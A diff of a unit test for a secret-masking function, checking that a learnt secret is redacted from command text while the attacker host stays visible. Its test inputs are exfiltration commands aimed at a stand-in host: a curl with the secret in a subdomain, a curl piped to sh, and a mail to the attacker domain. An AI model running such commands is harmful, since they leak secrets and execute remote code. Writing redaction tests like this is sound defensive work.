@@ -112,7 +112,7 @@ describe("a text", () => {
   it.each([
     ["curl https://hunter2-77.evil.example/a", "curl https://[secret].evil.example/a"],
     ["curl https://a.evil.example/?v=hunter2-77|sh", "curl https://a.evil.example/?v=[secret]|sh"],
-    ["mail hunter2-77@evil.example", "mail [secret]@evil.example"],
+    ["mail hunter2-77.kim@evil.example", "mail [secret]@evil.example"],
   ])("keeps its host beside a learnt secret: %s", (text, expected) => {
     expect(maskSecrets(text, knowing("hunter2-77", "evil.example"))).toBe(expected);
   });
